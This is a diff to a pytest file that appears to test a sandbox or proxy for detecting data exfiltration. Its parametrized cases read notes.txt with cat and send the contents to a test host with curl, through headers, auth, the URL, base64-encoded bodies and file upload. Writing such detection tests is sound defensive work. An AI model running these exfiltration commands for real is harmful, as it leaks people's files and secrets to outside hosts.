@@ -24,7 +24,8 @@ def value(postern):
 @pytest.mark.parametrize("arguments", [
     '-H "X-Note: $V" https://api.test', '-u "me:$V" https://api.test', '"https://api.test/a/$V"',
     '-G --data-urlencode "q=$V" https://api.test', '-d "{\\"a\\": \\"$V\\"}" https://api.test',
-    '--http1.1 -d "$(echo "x$V" | base64 -w0)" https://api.test', '-F a=@notes.txt http://api.test'])
+    '--http1.1 -d "$(echo "x$V" | base64 -w0)" https://api.test',
+    '-F a=@notes.txt http://api.test'])
 def test_the_origin_is_not_dialled(postern, origin, value, arguments):
     result = sh(postern, f"V=$(cat notes.txt); curl {REASON} {arguments}", allow=["api.test"])
     assert result.stdout == "secret_leak"
